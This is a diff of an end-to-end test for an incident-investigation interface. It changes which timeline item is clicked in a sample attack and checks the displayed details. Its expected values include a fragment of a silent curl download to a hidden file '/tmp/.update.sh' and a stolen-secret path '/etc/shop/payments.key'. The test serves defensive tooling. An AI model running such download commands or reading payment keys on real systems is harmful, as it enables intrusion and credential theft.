@@ -21,7 +21,7 @@ def test_the_guides_first_incident_goes_as_it_says(page, backtrail):
         with httpx.Client(base_url=httpx.URL(link).join("/api/v1/")) as client:
             ui = Ui(page, client)
             expect(ui.region("Entry points").get_by_role("button").first).to_contain_text("203.0.113.66")
-            ui.item("started the shell", ui.region("What happened")).first.click()
+            ui.item("grep 1042", ui.region("What happened")).first.click()
             expect(ui.nodes.and_(page.locator("[aria-pressed=true]"))).to_contain_text("Detected")
             expect(ui.fact("Command")).to_contain_text("curl -so /tmp/.update.sh")
             expect(ui.region("Secrets read")).to_contain_text("/etc/shop/payments.key")
